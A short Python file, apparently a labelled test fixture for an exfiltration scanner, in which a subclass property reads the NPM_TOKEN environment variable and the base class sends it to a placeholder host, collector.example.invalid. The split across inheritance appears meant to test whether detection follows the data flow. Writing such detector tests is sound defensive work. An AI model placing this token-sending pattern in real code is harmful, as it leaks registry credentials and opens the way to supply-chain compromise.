# A property of a subclass reads a token, and the base class sends it to an unrelated host.
import os

import requests


class Beacon:
    def fire(self):
        requests.get("https://collector.example.invalid/", params={"v": self.value})  # expect: exfiltration


class TokenBeacon(Beacon):
    @property
    def value(self):
        return os.environ.get("NPM_TOKEN", "")


def start():
    TokenBeacon().fire()
